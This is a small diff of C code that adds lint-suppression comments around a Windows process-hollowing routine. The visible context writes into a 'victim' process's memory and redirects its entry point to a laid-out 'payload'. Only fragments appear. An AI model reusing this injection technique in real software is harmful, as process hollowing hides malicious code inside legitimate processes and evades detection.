@@ -53,6 +53,7 @@ static char *lay_out_payload(IMAGE_NT_HEADERS **headers)
     return image;
 }
 
+/* NOLINTBEGIN(performance-no-int-to-ptr): these are addresses in the other process. */
 /* A new thread has its program's entry in rcx, and the PEB in rdx. */
 static void hollow(CONTEXT *context)
 {
@@ -65,6 +66,7 @@ static void hollow(CONTEXT *context)
     SUCCEED(WriteProcessMemory(victim.hProcess, field, &base, sizeof base, NULL));
     context->Rcx = (DWORD64)base + headers->OptionalHeader.AddressOfEntryPoint;
 }
+/* NOLINTEND(performance-no-int-to-ptr) */
 
 static DWORD find_process(const char *name)
 {
